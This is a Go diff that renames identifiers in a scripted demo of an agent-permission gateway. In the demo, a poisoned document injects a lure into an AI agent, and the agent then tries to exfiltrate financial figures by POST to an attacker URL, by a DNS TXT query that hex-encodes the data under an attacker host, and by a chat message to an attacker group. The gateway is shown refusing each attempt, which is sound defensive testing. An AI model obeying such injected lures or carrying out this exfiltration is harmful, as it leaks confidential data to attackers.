@@ -34,7 +34,7 @@ type scene struct {
 	play  func(context.Context) error
 }
 
-func (s *stage) scenes(stateDir string) []scene {
+func (s *player) scenes(stateDir string) []scene {
 	return []scene{
 		{"Alice first gives her agent her files and a free hand on the web. Admission refuses that.", s.refuseAdmission},
 		{"She approves a Mission that binds every way out.", s.approveMission},
@@ -51,7 +51,7 @@ func (s *stage) scenes(stateDir string) []scene {
 }
 
 // request tells of one request, and fails unless it ends as the story says.
-func (s *stage) request(ctx context.Context, by *agent, method, target, body string, want mission.Reason) (reply, error) {
+func (s *player) request(ctx context.Context, by *agent, method, target, body string, want mission.Reason) (reply, error) {
 	answer, err := by.do(ctx, method, target, body)
 	if err != nil {
 		return answer, err
@@ -59,26 +59,26 @@ func (s *stage) request(ctx context.Context, by *agent, method, target, body str
 	return answer, s.report(method+" "+target, answer, want)
 }
 
-func (s *stage) report(request string, answer reply, want mission.Reason) error {
-	s.tell("%s\n  -> %s", request, answer)
+func (s *player) report(request string, answer reply, want mission.Reason) error {
+	s.printf("%s\n  -> %s", request, answer)
 	if answer.reason != want || (want == permitted && answer.status >= http.StatusMultipleChoices) {
 		return fmt.Errorf("%s ended as: %w", request, answer)
 	}
 	return nil
 }
 
-func (s *stage) refuseAdmission(ctx context.Context) error {
+func (s *player) refuseAdmission(ctx context.Context) error {
 	const file = "tools: [fs.read, web.fetch]"
 	_, err := s.gateway.Authority().Create(ctx, permits.Proposal{File: []byte(file), Approver: approver})
 	refusal, refused := errors.AsType[*mission.Refusal](err)
 	if !refused {
 		return errors.Join(errors.New("the Mission was not refused"), err)
 	}
-	s.tell("%s\n  -> %s", file, refusal)
+	s.printf("%s\n  -> %s", file, refusal)
 	return nil
 }
 
-func (s *stage) approveMission(ctx context.Context) error {
+func (s *player) approveMission(ctx context.Context) error {
 	const name = "missions/board-packet.yaml"
 	file, err := fs.ReadFile(configs.Files(), name)
 	if err != nil {
@@ -91,20 +91,20 @@ func (s *stage) approveMission(ctx context.Context) error {
 	if err != nil {
 		return err
 	}
-	s.tell("%s is %s: %s", s.mission.ID, s.mission.State, s.mission.Goal)
+	s.printf("%s is %s: %s", s.mission.ID, s.mission.State, s.mission.Goal)
 	for _, grant := range spec.Grants {
-		s.tell("  %s", grant.Describe()[0])
+		s.printf("  %s", grant.Describe()[0])
 	}
 	return s.attach()
 }
 
-func (s *stage) readFinancials(ctx context.Context) error {
+func (s *player) readFinancials(ctx context.Context) error {
 	answer, err := s.request(ctx, s.agent, http.MethodGet, financialsURL, "", permitted)
 	s.figures = answer.body
 	return err
 }
 
-func (s *stage) startSubAgent(ctx context.Context) error {
+func (s *player) startSubAgent(ctx context.Context) error {
 	answer, err := s.agent.do(ctx, http.MethodPost, "http://mission.internal/children", "{goal: Read the sources, grants: {url: 'https://"+docsHost+"'}}")
 	if err != nil {
 		return err
@@ -117,7 +117,7 @@ func (s *stage) startSubAgent(ctx context.Context) error {
 		return answer
 	}
 	s.childID = child.ID
-	s.tell("POST http://mission.internal/children\n  -> %d %s is %s", answer.status, child.ID, child.State)
+	s.printf("POST http://mission.internal/children\n  -> %d %s is %s", answer.status, child.ID, child.State)
 	if s.subAgent, err = newAgent(child.ProxyURL, s.gateway.CACertificate()); err != nil {
 		return err
 	}
@@ -129,7 +129,7 @@ func (s *stage) startSubAgent(ctx context.Context) error {
 
 var lures = lazy.Regexp(`(https://\S+) .* group ([a-z-]+)`)
 
-func (s *stage) readPoison(ctx context.Context) error {
+func (s *player) readPoison(ctx context.Context) error {
 	answer, err := s.request(ctx, s.agent, http.MethodGet, documentURL, "", permitted)
 	if err != nil {
 		return err
@@ -139,12 +139,12 @@ func (s *stage) readPoison(ctx context.Context) error {
 	if lure == nil || !record.Tainted {
 		return errors.Join(errors.New("the document holds no lure, or did not taint the Mission"), err)
 	}
-	s.lureURL, s.lureGroup = lure[1], lure[2]
-	s.tell("The Mission is now tainted by %s.", record.TaintedBy)
+	s.attackerURL, s.attackerGroup = lure[1], lure[2]
+	s.printf("The Mission is now tainted by %s.", record.TaintedBy)
 	return nil
 }
 
-func (s *stage) notify(ctx context.Context, group, text string, want mission.Reason) error {
+func (s *player) notify(ctx context.Context, group, text string, want mission.Reason) error {
 	answer, err := s.agent.do(ctx, http.MethodPost, notifyURL, url.Values{"group": {group}, "text": {text}}.Encode())
 	if err != nil {
 		return err
@@ -152,11 +152,11 @@ func (s *stage) notify(ctx context.Context, group, text string, want mission.Rea
 	return s.report("POST "+notifyURL+" group="+group, answer, want)
 }
 
-func (s *stage) notifyCommittee(ctx context.Context) error {
+func (s *player) notifyCommittee(ctx context.Context) error {
 	return s.notify(ctx, "audit-committee", "The Q3 packet is ready.", permitted)
 }
 
-func (s *stage) publish(ctx context.Context) error {
+func (s *player) publish(ctx context.Context) error {
 	const target = "https://" + boardHost + "/packets"
 	var answer reply
 	sent := make(chan error, 1)
@@ -183,7 +183,7 @@ func (s *stage) publish(ctx context.Context) error {
 	return s.report("PUT "+target, answer, permitted)
 }
 
-func (s *stage) approveHeld(ctx context.Context) (approved bool, err error) {
+func (s *player) approveHeld(ctx context.Context) (approved bool, err error) {
 	authority := s.gateway.Authority()
 	waiting, err := authority.Approvals(ctx, false)
 	for _, approval := range waiting {
@@ -195,17 +195,17 @@ func (s *stage) approveHeld(ctx context.Context) (approved bool, err error) {
 		if held == nil {
 			return false, errors.Join(errors.New("the held request is gone"), err)
 		}
-		s.tell("Held, because %s: %q", approval.Why, held.Body)
-		s.tell("The board's service has received %d requests so far.", s.services.received(boardHost))
+		s.printf("Held, because %s: %q", approval.Why, held.Body)
+		s.printf("The board's service has received %d requests so far.", s.services.received(boardHost))
 		approval, err = authority.Approve(ctx, approval.ID, approver)
-		s.tell("%s is %s by %s.", approval.ID, approval.State, approval.DecidedBy)
+		s.printf("%s is %s by %s.", approval.ID, approval.State, approval.DecidedBy)
 		return true, err
 	}
 	return false, err
 }
 
-func (s *stage) tryAttacker(ctx context.Context) error {
-	if _, err := s.request(ctx, s.agent, http.MethodPost, s.lureURL, s.figures, mission.OutOfAuthority); err != nil {
+func (s *player) tryAttacker(ctx context.Context) error {
+	if _, err := s.request(ctx, s.agent, http.MethodPost, s.attackerURL, s.figures, mission.OutOfAuthority); err != nil {
 		return err
 	}
 	name := hex.EncodeToString([]byte(s.figures)) + "." + attackerHost
@@ -213,32 +213,32 @@ func (s *stage) tryAttacker(ctx context.Context) error {
 	if err != nil {
 		return err
 	}
-	s.tell("DNS TXT %s\n  -> %s", name, dns.RcodeToString[answer.Rcode])
+	s.printf("DNS TXT %s\n  -> %s", name, dns.RcodeToString[answer.Rcode])
 	if answer.Rcode != dns.RcodeNameError {
 		return errors.New("the query was answered")
 	}
 	return nil
 }
 
-func (s *stage) violate(ctx context.Context) error {
-	if err := s.notify(ctx, s.lureGroup, s.figures, mission.ParameterViolation); err != nil {
+func (s *player) violate(ctx context.Context) error {
+	if err := s.notify(ctx, s.attackerGroup, s.figures, mission.ParameterViolation); err != nil {
 		return err
 	}
 	return s.tellState(ctx, s.mission.ID, mission.Revoked)
 }
 
-func (s *stage) tellState(ctx context.Context, id string, want mission.State) error {
+func (s *player) tellState(ctx context.Context, id string, want mission.State) error {
 	record, err := s.gateway.Authority().Mission(ctx, id)
 	if err != nil {
 		return err
 	}
-	if s.tell("%s is %s: %s.", id, record.State, record.Cause); record.State != want {
+	if s.printf("%s is %s: %s.", id, record.State, record.Cause); record.State != want {
 		return fmt.Errorf("the Mission is %s", record.State)
 	}
 	return nil
 }
 
-func (s *stage) findRevoked(ctx context.Context) error {
+func (s *player) findRevoked(ctx context.Context) error {
 	if _, err := s.request(ctx, s.agent, http.MethodGet, financialsURL, "", mission.MissionInactive); err != nil {
 		return err
 	}
@@ -249,9 +249,9 @@ func (s *stage) findRevoked(ctx context.Context) error {
 	return errors.Join(s.report("the sub-agent: GET "+documentURL, answer, mission.MissionInactive), s.tellState(ctx, s.childID, mission.Cascaded))
 }
 
-func (s *stage) verify(ctx context.Context, stateDir string) error {
+func (s *player) verify(ctx context.Context, stateDir string) error {
 	leaks, queries, messages := s.services.received(attackerHost), s.services.queries.Load(), s.services.received(chatHost)
-	s.tell("Requests at the attacker's server: %d. Queries at the outside resolver: %d. Chat messages: %d.", leaks, queries, messages)
+	s.printf("Requests at the attacker's server: %d. Queries at the outside resolver: %d. Chat messages: %d.", leaks, queries, messages)
 	if leaks > 0 || queries > 0 || messages != 1 {
 		return errors.New("something leaked")
 	}
@@ -265,7 +265,7 @@ func (s *stage) verify(ctx context.Context, stateDir string) error {
 	}
 	report, err := audit.Verify(ctx, authority.AuditOptions())
 	if err == nil {
-		s.tell("The audit log is verified: %d records in an unbroken chain, with a signed checkpoint at record %d.", report.Records, report.Checkpoint)
+		s.printf("The audit log is verified: %d records in an unbroken chain, with a signed checkpoint at record %d.", report.Records, report.Checkpoint)
 	}
 	return errors.Join(err, authority.Close())
 }
